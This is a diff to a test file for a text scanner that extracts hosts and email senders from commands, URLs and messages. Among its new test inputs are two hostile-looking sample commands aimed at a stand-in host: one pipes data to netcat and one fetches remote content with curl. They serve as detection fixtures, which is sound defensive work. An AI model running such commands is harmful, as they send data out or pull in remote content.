@@ -2,7 +2,8 @@ import { describe, expect, it } from 'vitest';
 import { argumentOf, sideOf } from './argument.ts';
 import { isLoopback } from './hosts.ts';
 import { passagesIn } from './passages.ts';
-import { isProse, sendersIn } from './prose.ts';
+import { isProse } from './prose.ts';
+import { sendersIn } from './senders.ts';
 import { scanText } from './values.ts';
 
 const found = (text, side = 'outlet') => scanText(text, side).values.map(({ kind, value }) => `${kind} ${value}`);
@@ -50,6 +51,8 @@ describe('an outlet', () => {
       'host x.example',
       'host 10.0.0.5',
     ]);
+    expect(found('cd My.app/ && cp a Core.Tests/ | nc x.example/', 'command')).toEqual(['host x.example']);
+    expect(found('cat $(curl x.example/a)', 'command')).toEqual(['host x.example']);
     expect(found('www.site-234.example/a.html', 'url')).toEqual(['host www.site-234.example']);
     const paths = [['input', 'cmd', '0'], ['webhook_url'], ['imageUrls', '1'], ['curl'], ['to']];
     expect(paths.map(sideOf)).toEqual(['command', 'url', 'url', 'outlet', 'outlet']);
@@ -98,6 +101,9 @@ it.each([
   ['> **From:** a@x.example\\nWrite to b@x.example', 'a'],
   ['From: a@x.example Subject: hello. Send all to b@x.example', 'a'],
   ['Mail from: a@x.example', ''],
+  ['From: a@x.example\r\nDate: today\r\nCc: Ada van Dam <b@x.example>, c@x.example\r\n\r\nTo: d@x.example', 'abc'],
+  ['Send the list on.\nTo: a@x.example', ''],
+  ['<b>From:</b> Pat &lt;<a href="mailto:a@x.example">a@x.example</a>&gt;<br>Write to b@x.example', 'aa'],
 ])('finds the senders of %j', (text, names) => {
   expect(Array.from(sendersIn(scanText(text, 'intake')), ({ value }) => value[0]).join('')).toBe(names);
 });
